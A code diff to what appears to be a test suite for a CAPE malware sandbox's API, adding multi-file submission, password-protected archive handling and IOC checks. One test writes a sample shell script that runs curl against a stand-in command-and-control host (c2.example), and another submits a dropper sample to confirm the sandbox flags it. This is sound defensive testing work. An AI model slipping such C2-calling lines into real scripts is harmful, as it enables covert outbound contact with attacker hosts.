@@ -3,6 +3,8 @@
 import hashlib
 import io
 import json
+import re
+import subprocess
 import zipfile
 import zlib
 
@@ -28,9 +30,10 @@ class Cape:
         assert (reply.status, reply.json["error"]) == (200, False), reply.json
         return reply.json["data"]
 
-    def submit(self, sample, name="sample", key=None, **fields):
+    def submit(self, sample, name="sample", key=None, also=None, **fields):
         parts = [(f'name="{field}"', str(value).encode()) for field, value in fields.items()]
-        parts.append((f'name="file"; filename="{name}"', sample))
+        for file, content in ({name: sample} | (also or {})).items():
+            parts.append((f'name="file"; filename="{file}"', content))
         body = b"".join(
             f"--edge\r\nContent-Disposition: form-data; {head}\r\n\r\n".encode() + value + b"\r\n"
             for head, value in parts
@@ -114,7 +117,7 @@ def test_an_inconclusive_run_does_not_read_as_clean(cape):
     fields = {
         "options": "arguments=-a b,user=root",
         "clock": "04-05-2031 06:07:08",
-        "route": "none",
+        "route": "drop",
     }
     task = cape.run(b'#!/bin/sh\necho "$@" $(id -u) $(date +%F); kill -SEGV $$', **fields)
     report = cape.call(f"tasks/get/report/{task}/json/").json
@@ -171,3 +174,41 @@ def test_a_task_is_shown_without_its_password(cape):
     assert cape.data(f"tasks/view/{task}/")["options"] == "user=root"
     for path in ("tasks/list/", f"tasks/get/report/{task}/json/"):
         assert b"hunter2" not in cape.call(path).body
+
+
+def test_assemblylines_defaults(cape, tmp_path):
+    names = [machine["name"] for machine in cape.data("machines/list/")]
+    assert all(any("ub" in name and bits in name for name in names) for bits in ("x64", "x86"))
+    (tmp_path / "a.sh").write_text("#!/bin/sh\ncurl -s http://c2.example/ http://203.0.113.9/\n")
+    subprocess.run(["7z", "a", "-psecond", "a.zip", "a.sh"], cwd=tmp_path, check=True)
+    own, other = (cape.server.cli.line("key", "create", n, "--role", "submit") for n in ("al", "b"))
+    options = "file=,password=first:second,enable_multi_password=true,"
+    task = cape.run((tmp_path / "a.zip").read_bytes(), key=own, route="none", options=options)
+    report = cape.call(f"tasks/get/report/{task}/")
+    assert not re.search(rb'"198\.1[89]\.', report.body)
+    requests = report.json["network"]["http"]
+    assert [(one["host"], one["dst"]) for one in requests] == [
+        ("c2.example", "192.0.2.1"),
+        ("203.0.113.9", "203.0.113.9"),
+    ]
+    refused = cape.call(f"tasks/delete/{task}/", key=other)
+    assert (refused.status, refused.json["error_value"]) == (200, "the task is another key's")
+    assert "deleted" in cape.call(f"tasks/delete/{task}/", key=own).json["data"]
+
+
+def test_each_file_of_a_form_is_a_task(cape):
+    more = {"empty.sh": b"", "quiet.sh": b"#!/bin/sh\ntrue"}
+    answer = cape.submit(DROPPER, name="dropper.sh", also=more).json
+    loud, quiet = answer["data"]["task_ids"]
+    assert [list(error) for error in answer["errors"]] == [["empty.sh"]]
+    for path in "tasks/list/", "tasks/list/2/":
+        assert [task["target"] for task in cape.data(path)[:2]] == ["quiet.sh", "dropper.sh"]
+    for task in loud, quiet:
+        wait_for(lambda task=task: cape.data(f"tasks/status/{task}") == "reported", 600)
+
+    iocs = cape.data(f"tasks/get/iocs/{loud}/")
+    assert "c2.example" in [one["domain"] for one in iocs["network"]["domains"]]
+    assert "curl" in [one["name"] for one in iocs["process_tree"]["spawned_processes"]]
+    dropped = zipfile.ZipFile(io.BytesIO(cape.call(f"tasks/get/dropped/{loud}/").body))
+    assert set() < {one["sha256"] for one in iocs["dropped"]} <= set(dropped.namelist())
+    assert "No files dropped" in cape.call(f"tasks/get/dropped/{quiet}/").json["error_value"]
